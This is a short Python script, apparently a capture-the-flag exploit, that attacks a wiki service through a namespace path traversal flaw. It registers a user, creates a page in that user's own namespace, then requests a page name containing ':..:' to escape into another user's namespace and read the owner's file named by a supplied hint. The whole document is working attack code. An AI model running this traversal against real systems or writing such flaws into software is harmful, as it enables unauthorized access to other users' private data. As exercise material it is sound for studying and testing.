"""A namespace may be two dots, so a name inside the attacker's own namespace leads to the owner's file."""

import json
import sys

from wiki import User

told = json.load(sys.stdin)
attacker = User(told["host"], told["port"]).register()
attacker.save(f"{attacker.home}:start", "This makes the namespace's folder.")
print(attacker.page(f"{attacker.home}:..:{told['hint'].removeprefix('user:')}", status=None))
